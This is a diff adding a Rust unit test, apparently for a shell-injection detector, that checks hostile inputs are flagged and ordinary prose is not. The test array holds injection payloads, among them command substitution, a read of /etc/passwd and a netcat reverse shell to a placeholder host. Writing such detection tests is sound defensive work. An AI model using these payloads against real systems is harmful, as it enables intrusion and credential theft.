@@ -255,3 +255,14 @@ impl Words {
         text
     }
 }
+
+#[cfg(test)]
+mod tests {
+    use crate::inspection::{Attack, assert_detects};
+
+    #[test]
+    fn commands_are_told_from_prose() {
+        let hostile = ["a; cat /etc/passwd", "$(whoami)", "`id`", "a | nc -e /bin/sh a.test 1", "a && uname -a"];
+        assert_detects(Attack::Shell, &hostile, &["cats & dogs", "Home | Shop", "it costs $5; find out more"]);
+    }
+}
